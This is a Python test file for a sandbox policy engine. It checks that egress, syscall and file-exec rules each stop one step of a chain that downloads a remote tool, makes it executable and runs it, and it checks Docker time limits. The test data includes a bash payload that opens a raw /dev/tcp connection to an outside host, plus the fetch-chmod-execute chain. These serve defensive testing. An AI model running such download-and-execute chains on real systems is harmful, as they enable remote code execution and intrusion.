"""All parts of a policy at once: against a chain of steps, and under an engine."""

import hashlib
import sys
from pathlib import Path

from harness import host
from harness.audit import read_log
from harness.checks import check_contains, check_equal, wait_until
from harness.docker import Docker, start_daemon
from harness.internet import OTHER, Internet, internet
from harness.network import background
from harness.oci import Runtime
from harness.policy import GUARDED, PROBE, PROBE_DENIALS, PROBED, denying_keys, write_policy

PORT = 8000
PAYLOAD = f"#!/bin/bash\nexec 3<>/dev/tcp/{OTHER}/7 && echo hello >&3 && read -r reply <&3\n"
CHAIN = f"""
python3 -c 'import urllib.request as r; r.urlretrieve("http://api.example.com:{PORT}/tool", "/tmp/tool")'
echo downloaded
chmod +x /tmp/tool
echo marked
/tmp/tool
echo connected
"""


def run_chain(redoubt: Runtime, net: Internet, log: Path, rules: dict[str, object]) -> list[str]:
    log.unlink(missing_ok=True)
    policy = net.policy(**rules, audit={"file": str(log), "capture_code": True})
    flags = ("--policy", policy, "--rootfs", host.debian_root())
    return net.host_of(redoubt)("do", *flags, "sh", "-ec", CHAIN).stdout.split()


def story(log: Path) -> list[str]:
    """The lines about the chain's steps, each once."""
    told = []
    for line in read_log(log):
        subject = line.get("path") or line.get("name") or line.get("host")
        subject = OTHER if line.get("address") == OTHER else subject
        if "rule" in line or line["event"] == "connect" or subject in ("/tool", "/tmp/tool"):
            told.append(f"{line['event']} {subject} {line.get('rule', 'allowed').split()[0]}")
    return [entry for entry in dict.fromkeys(told) if ".svc." not in entry]


def test_each_step_of_a_chain_is_stopped_by_its_own_rule(redoubt: Runtime) -> None:
    rules: dict[str, object] = {
        "files": {"exec": ["/usr"]},
        "syscalls": {"deny": ["chmod", "fchmod", "fchmodat", "fchmodat2"]},
    }
    source = f"api.example.com:{PORT}"
    download = ["connect api.example.com allowed", "http /tool allowed"]
    running = [*download, "exec /tmp/tool allowed", "script /tmp/tool allowed"]
    # Each row lifts the rule that stopped the row before.
    rows: list[tuple[dict[str, object], int, list[str]]] = [
        ({}, 0, ["dns api.example.com egress.allow"]),
        ({"egress": {"allow": [source]}}, 1, [*download, "syscall fchmodat syscalls.deny"]),
        ({"syscalls": {}}, 2, [*download, "file /tmp/tool files.exec"]),
        ({"files": {}}, 2, [*running, f"connect {OTHER} egress.allow"]),
        ({"egress": {"allow": [source, f"{OTHER}:7"]}}, 3, [*running, f"connect {OTHER} allowed"]),
    ]
    with internet() as net, host.scratch() as folder:
        (folder / "tool").write_text(PAYLOAD)
        log, server = folder / "log", ("-m", "http.server", "-b", "::", "-d", folder, str(PORT))
        quiet = ("sh", "-c", 'exec "$@" 2>/dev/null', "sh")
        with background(*net.outside.enter(*quiet, sys.executable, *server)):
            net.outside.wait_for_listener(PORT)
            for lifted, steps, told in rows:
                assert "tcp" not in net.heard(), "it was reached early"
                rules |= lifted
                done = run_chain(redoubt, net, log, rules)
                check_equal((done, story(log)), (["downloaded", "marked", "connected"][:steps], told))
        assert "tcp" in net.heard(), "it was never reached"
        digest = hashlib.sha256(PAYLOAD.encode()).hexdigest()
        check_equal((folder / "log.code" / digest).read_text(), PAYLOAD)


def check_time_limits(docker: Docker, policy: Path) -> None:
    write_policy(policy, limits={"exec_timeout": "200ms"})
    with docker.detached([], "sleep", "infinity") as name:
        check_equal(docker("exec", name, "sh", "-c", "setsid sleep 601 & sleep 602").status, 124)
        check_equal(docker.inspect(name, ".State.Status"), "running")
    write_policy(policy, limits={"ttl": "2s"})
    # The time counts from the creation, so on a busy host it may be up before the start.
    result = docker.run([], "sleep", "infinity")
    assert result.status == 137 or (result.status == 125 and "start" in result.stderr), result


def test_do_and_docker_are_governed_alike(redoubt: Runtime) -> None:
    with host.scratch() as folder:
        policy = write_policy(folder / "p.json", **GUARDED, audit={"file": f"{folder}/{{id}}.log"})
        check_equal(redoubt("do", "--policy", policy, "sh", "-c", PROBE).ok(), PROBED)
        docker = start_daemon(redoubt.with_flags("--policy", str(policy)), "docker", small=True)
        with docker.detached([], "sleep", "infinity") as name:
            check_equal(docker("exec", name, "sh", "-c", PROBE).ok(), PROBED)
            gateway = docker.inspect(name, ".NetworkSettings.Gateway")
            reach = docker("exec", name, "bash", "-c", f"echo >/dev/tcp/{gateway}/7")
            check_contains(reach.stderr, "Permission denied")
        logs = list(folder.glob("*.log"))
        check_equal(len(logs), 2)
        for log in logs:
            wait_until(lambda: read_log(log, "stop"), "the log is complete")
            check_equal(denying_keys(log) - {"egress.allow"}, PROBE_DENIALS)
        check_time_limits(docker, policy)
        policy.unlink()
        check_contains(docker.run([], "true").stderr, "open the policy")
